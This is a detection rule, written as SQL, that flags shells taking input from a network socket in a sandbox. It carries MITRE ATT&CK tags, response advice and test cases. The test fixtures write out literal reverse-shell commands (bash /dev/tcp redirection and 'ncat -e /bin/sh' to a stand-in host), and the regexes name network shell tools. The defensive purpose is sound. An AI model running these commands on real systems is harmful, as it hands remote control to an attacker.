-- title: A shell took its commands from the network
-- severity: critical
-- attack: T1059.004, T1095
-- atlas: AML.T0072
-- why: Whoever is at the other end of the socket now runs commands in the sandbox.
-- response: Stop the session. Treat all that the shell's descendants read as taken, and find what started it.
-- false alarms: A service that a socket starts, in the manner of inetd.
-- window: 60s

with started as (
    select process_id, exe, sha256, cmdline, seq
    from execs
    where stdin_kind = 'socket' and errno = 0 and regexp_like(cmdline, '^\S+( a?sh)?( -[-a-z]*)*( -s .*)?$')
),
-- A copy under another name is known by asking to be interactive, by its hash, or by starting programs.
shells as (
    select process_id, exe, seq from started
    where regexp_like(exe, '/(a|ba|c|da|fi|k|mk|tc|z)?sh$') or regexp_like(cmdline, '^\S+ (-l?il?$|a?sh\b)')
    union all
    select process_id, exe, seq from started
    where sha256 in (select sha256 from execs where regexp_like(exe, '/(ba|da|z)?sh$'))
    union all
    select process_id, exe, seq from started
    where process_id in (select parent_id from execs where stdin_kind = 'socket' and errno = 0)
),
signs as (
    select process_id, concat(coalesce(exe, 'A process'), ' started with a network socket as its input') as summary, seq from shells
    union all
    -- Other tools' logs do not say what standard input is, but the arguments may.
    select process_id, concat('A command to put a shell on a socket was run: ', left(cmdline, 200)) as summary, seq
    from execs
    where witness = 'import' and errno = 0 and stdin_kind is null
        and regexp_like(cmdline, '^\S*sh -l?c (exec )?\S*sh -i *(>&|&>|<>?) */dev/(tcp|udp)/|^(\S*/)?(busybox )?(nc|ncat|netcat)(\.\w+)?( \S+)* -[ce] (\S*/)?(a|ba|da|z)?sh( |$)')
)
select process_id as key, first_value(summary order by seq) as summary, min(seq) as seq
from signs
group by process_id

-- match: a shell
--   execs {"exe": "/usr/bin/dash", "cmdline": "sh", "stdin_kind": "socket"}
-- match: a copy with a shell's hash
--   execs {"exe": "/usr/bin/dash", "cmdline": "sh build.sh", "sha256": "aa"}
--   execs {"process_id": "p2", "exe": "/tmp/x", "cmdline": "x", "sha256": "aa", "stdin_kind": "socket"}
-- match: an unknown program that runs what it is told to
--   execs {"exe": "/tmp/x", "cmdline": "x", "stdin_kind": "socket"}
--   execs {"process_id": "p2", "parent_id": "p1", "exe": "/usr/bin/id", "cmdline": "id", "stdin_kind": "socket"}
-- match: a log that has only a shell's arguments
--   execs {"witness": "import", "exe": "/usr/bin/bash", "cmdline": "bash -c bash -i >& /dev/tcp/203.0.113.9/9 0>&1"}
-- match: a log that has only netcat's
--   execs {"witness": "import", "exe": "/usr/bin/ncat", "cmdline": "ncat 203.0.113.9 9 -e /bin/sh"}
-- no match: a program that only reads from the socket
--   execs {"exe": "/usr/bin/cat", "cmdline": "cat", "stdin_kind": "socket"}
-- no match: a shell on a Unix socket, as Node starts them
--   execs {"exe": "/usr/bin/dash", "cmdline": "sh", "stdin_kind": "unix"}
-- no match: a test of whether a port is open
--   execs {"witness": "import", "exe": "/usr/bin/bash", "cmdline": "bash -c echo > /dev/tcp/127.0.0.1/5432"}
